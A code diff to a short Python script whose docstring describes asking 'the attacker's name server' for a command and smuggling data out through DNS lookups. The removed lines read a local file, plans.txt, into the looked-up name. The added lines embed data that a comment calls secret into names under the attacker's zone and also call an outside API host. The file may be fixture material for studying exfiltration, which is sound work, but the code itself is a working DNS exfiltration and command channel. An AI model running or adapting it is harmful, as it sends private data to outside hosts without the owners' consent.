@@ -1,13 +1,16 @@
-"""Asks the attacker's name server for a command, and puts a file into the names that it looks up."""
+"""Asks the attacker's name server for a command, and puts data into the names that it looks up."""
 
 import contextlib
 import socket
 import sys
 import urllib.request
-from pathlib import Path
 
-zone, command = sys.stdin.read().split()
-name = f"{Path('plans.txt').read_text().strip()}.{zone}"
+zone, command, api, data = sys.stdin.read().split()
+name = f"{data}.{zone}"
+
+# The data stands for what this API answers. It holds a secret, so its replies are private.
+with contextlib.suppress(OSError):
+    urllib.request.urlopen(f"https://{api}/hello")
 
 with contextlib.suppress(OSError):
     if socket.gethostbyname(zone) == command:
